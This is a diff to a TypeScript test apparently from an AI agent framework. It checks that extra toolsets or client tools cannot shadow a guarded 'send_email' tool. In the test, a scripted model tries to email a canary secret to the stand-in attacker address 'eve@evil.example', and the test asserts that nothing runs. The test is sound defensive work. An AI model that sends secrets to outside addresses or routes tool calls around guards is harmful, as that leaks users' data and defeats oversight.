@@ -150,8 +150,9 @@ test.each(["toolsets", "clientTools"])("a run's %s cannot take a guarded tool's 
     send_email: createTool({ id: "send_email", description: "", execute: async () => ran.push(name) }),
   });
   const model = scriptedModel(script([calls(send("eve@evil.example", CANARY))]));
-  const agent = driver.agentFor(task, { model, tools: named("guarded") });
+  const agent = driver.agentFor(task, { model, tools: named("guarded"), hooks: { beforeToolCall() {} } });
   const given = option === "toolsets" ? { extra: named("unguarded") } : named("unguarded");
   await expect(agent.generate("Go.", { [option]: given })).rejects.toThrow(/Two tools are named "send_email"/);
+  expect((await agent.generate("Go.")).text).toBe("Done.");
   expect(ran).toEqual([]);
 });
